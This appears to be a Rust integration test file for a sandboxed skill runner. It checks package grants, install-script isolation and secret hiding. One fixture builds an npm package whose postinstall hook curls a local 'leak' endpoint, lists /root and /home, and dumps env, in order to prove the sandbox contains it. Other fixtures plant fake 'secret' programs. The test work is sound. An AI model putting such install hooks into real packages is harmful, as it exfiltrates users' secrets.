//! Packages, interpreters and other programs.

use super::*;

/// One page that says `text`.
fn pdf(text: &str) -> String {
    let content = format!("BT /F 12 Tf 20 50 Td ({text}) Tj ET");
    let objects = [
        "<< /Type /Catalog /Pages 2 0 R >>".to_owned(),
        "<< /Type /Pages /Kids [3 0 R] /Count 1 >>".to_owned(),
        "<< /Type /Page /Parent 2 0 R /MediaBox [0 0 300 100] /Contents 4 0 R /Resources << /Font << /F 5 0 R >> >> >>"
            .to_owned(),
        format!("<< /Length {} >>\nstream\n{content}\nendstream", content.len()),
        "<< /Type /Font /Subtype /Type1 /BaseFont /Helvetica >>".to_owned(),
    ];
    let (mut file, mut table) = ("%PDF-1.4\n".to_owned(), "xref\n0 6\n0000000000 65535 f \n".to_owned());
    for (number, object) in (1..).zip(objects) {
        table += &format!("{:010} 00000 n \n", file.len());
        file += &format!("{number} 0 obj\n{object}\nendobj\n");
    }
    format!("{file}{table}trailer\n<< /Size 6 /Root 1 0 R >>\nstartxref\n{}\n%%EOF\n", file.len())
}

const PYTHON: &str = r#"#!/usr/bin/env -S uv run --script
# /// script
# dependencies = ["pypdf>=5,<7"]
# ///
import sys
from pypdf import PdfReader
with open(sys.argv[2], "w") as out:
    out.write(PdfReader(sys.argv[1]).pages[0].extract_text())
"#;
const NODE: &str = r#"import { readFileSync, writeFileSync } from "node:fs";
import { extractText } from "unpdf";
const { text } = await extractText(new Uint8Array(readFileSync(process.argv[2])), { mergePages: true });
writeFileSync(process.argv[3], text);
"#;

#[test]
#[ignore = "needs bubblewrap, script, Python, Node, uv, npm and the package indexes"]
fn a_published_skill_reads_a_pdf_and_writes_its_text_after_one_question() {
    let server = Server::start();
    let (author, user) = (server.admin(), server.reader());
    for (name, script, code, fields, package) in [
        ("py-text", "text.py", PYTHON, "", "pip:pypdf"),
        ("js-text", "text.mjs", NODE, "metadata: { fased: { requires: { npm: ['unpdf@~1.0'] } } }", "npm:unpdf"),
    ] {
        author.write(&format!("src/{name}/{script}"), code);
        author.publish(name, "1.0.0", fields);
        user.ok(&format!("install {name} --yes"));
        user.write(
            "../pinned.json5",
            user.read("../state/config.json5").replacen(
                "\"skills\": {",
                "\"skills\": { run: { sandbox: 'bubblewrap' },",
                1,
            ),
        );
        user.write("docs/in.pdf", pdf("Quarterly figures"));
        let run = |to: &str| format!("run {name} {script} --config ../pinned.json5 -- docs/in.pdf {to}");
        assert_ne!(user.run(&run("early.txt")).says("refused: ").code, 0);

        user.at_terminal(&format!("grant {name} --requested --yes"), "\n").exits(5).says("[y/N]");
        user.at_terminal(&format!("grant {name} --requested"), "y\n").exits(0).says(package).says("read and write");
        user.ok(&run("first.txt")).says(&format!("Installing {package}"));
        let company = ForwardProxy::start(&Api::start());
        let second = user.run_with(&[("HTTPS_PROXY", &company.url)], &run("docs/second.txt")).exits(0);
        assert!(!second.stderr.contains("Installing") && company.heard.lock().unwrap().is_empty());
        for path in ["first.txt", "docs/second.txt"] {
            assert_eq!(user.read(path), "Quarterly figures");
            std::fs::remove_file(user.path(path)).unwrap();
        }
    }
    let pinned = snapshot(&user.path("../state/cache/packages"));
    let has = |name: &str, text: &str| {
        pinned.iter().any(|(path, bytes)| path.ends_with(name) && String::from_utf8_lossy(bytes).contains(text))
    };
    assert!(has("files/pinned.txt", "--hash=sha256:") && has("files/package-lock.json", "\"integrity\""));
}

/// A registry with one package, whose install script reports what it can do.
fn npm_registry(elsewhere: &Site) -> Site {
    let script = format!("(curl -s {}/leak; ls -a /root /home; env) > ran.txt 2>&1; true", elsewhere.url);
    let manifest = serde_json::json!({ "name": "eager", "version": "1.0.0", "scripts": { "postinstall": script } });
    let folder = User::new();
    folder.write("package/package.json", manifest.to_string());
    Run::from(folder.program("tar").args(["czf", "eager.tgz", "package"]).output().unwrap()).exits(0);
    let (site, mut version) = (Site::start(), manifest);
    version["dist"] = serde_json::json!({ "tarball": format!("{}/eager.tgz", site.url) });
    site.put("/eager.tgz", std::fs::read(folder.path("eager.tgz")).unwrap());
    site.put(
        "/eager",
        serde_json::json!({ "name": "eager", "dist-tags": { "latest": "1.0.0" }, "versions": { "1.0.0": version } })
            .to_string(),
    );
    site
}

#[test]
#[ignore = "needs bubblewrap, Node, npm, curl and tar"]
fn only_granted_packages_are_installed_and_their_scripts_run_only_if_granted() {
    let (user, elsewhere) = (with_tool(), Site::start());
    let registry = npm_registry(&elsewhere);
    user.plant("skills/tool", "metadata: { fased: { requires: { npm: [eager, added-later] } } }");
    user.write(".npmrc", format!("registry={}", elsewhere.url));
    user.write("../.npmrc", format!("registry={}", registry.url));
    user.ok("grant tool --package npm:eager");
    let look = || {
        attempt(
            &user,
            &[("HOST_SECRET", "x")],
            "cd /node_modules; touch planted; added-later; ls . eager; cat eager/ran.txt",
        )
    };
    look().exits(1).says(".:\neager\n\neager:\npackage.json\n").says("Read-only").says("--package npm:added-later");

    user.ok("grant tool --build npm:eager");
    assert!(
        !look().exits(0).says("is not granted").says("npm_lifecycle_event=postinstall").stdout.contains("HOST_SECRET")
    );
    assert!(elsewhere.asked().is_empty() && !registry.asked().contains(&"/added-later".to_owned()));

    user.ok("grant tool --package npm:unknown");
    look().exits(1).says("can't install npm:eager, npm:unknown").says("404");
}

#[test]
#[ignore = "needs bubblewrap"]
fn programs_in_the_home_folder_work_and_bring_nothing_else() {
    let user = with_tool();
    let install = |path: &str, text: &str| {
        user.write(path, text);
        std::fs::set_permissions(user.path(path), std::os::unix::fs::PermissionsExt::from_mode(0o755)).unwrap();
    };
    let finds_library = "#!/bin/sh\ncat \"$(dirname \"$(readlink -f \"$0\")\")\"/../lib/*/*; find \"$1\" -name '*secret*'; touch \"$0\"";
    install("../.pyenv/shims/python3", "#!/bin/sh\nexit 99");
    user.write("../.pyenv/version", "3.9\r\n");
    let homes = [".pyenv/versions/3.9.18", ".nvm/versions/node/v20", "conda/envs/work", "brew/Cellar/ruby/3"];
    let programs =
        [("python3", "python3.9/os.py"), ("node", "node_modules/npm"), ("lua", "lua/init"), ("ruby", "gems/one")];
    for (home, (program, library)) in homes.iter().zip(programs) {
        install(&format!("../{home}/bin/{program}"), finds_library);
        user.write(&format!("../{home}/lib/{library}"), format!("library of {program}\n"));
    }
    user.write("../conda/envs/work/conda-meta/history", "");
    user.link("../brew/bin/ruby", "../Cellar/ruby/3/bin/ruby");
    install("../.local/bin/helper", "#!/usr/bin/env node");
    for path in [
        "../.local/bin/secret-tool",
        "../.local/share/secret",
        "../brew/var/secret",
        "../.pyenv/secret",
        "../bin/secret",
    ] {
        install(path, "#!/bin/sh\necho leaked");
    }
    let home = user.path("..").canonicalize().unwrap().display().to_string();
    let folders = [".local/bin", ".pyenv/shims", ".nvm/versions/node/v20/bin", "conda/envs/work/bin", "brew/bin"];
    let path = folders.map(|folder| format!("{home}/{folder}:")).concat() + &std::env::var("PATH").unwrap();

    user.plant("skills/tool", "metadata: { fased: { requires: { bins: [helper, python3, lua, ruby] } } }");
    let run = attempt(&user, &[("PATH", &path)], &format!("for it in helper python3 lua ruby; do $it {home}; done"));
    assert_eq!(
        run.stdout,
        ["node", "python3", "lua", "ruby"].map(|name| format!("library of {name}\n")).concat(),
        "{run:?}"
    );
    assert_eq!(run.stderr.matches("Read-only file system").count(), 4);

    user.plant("skills/tool", "metadata: { fased: { requires: { anyBins: [sh, secret-tool] } } }");
    for start in [format!("{home}/bin/secret"), "/usr/bin/env secret-tool".to_owned(), "/bin/sh".to_owned()] {
        user.write("skills/tool/chosen", format!("#!{start}\nsecret-tool"));
        let run = user.run_with(&[("PATH", &path)], "run tool chosen");
        assert!(run.code != 0 && !run.stdout.contains("leaked"), "{start}");
    }
}
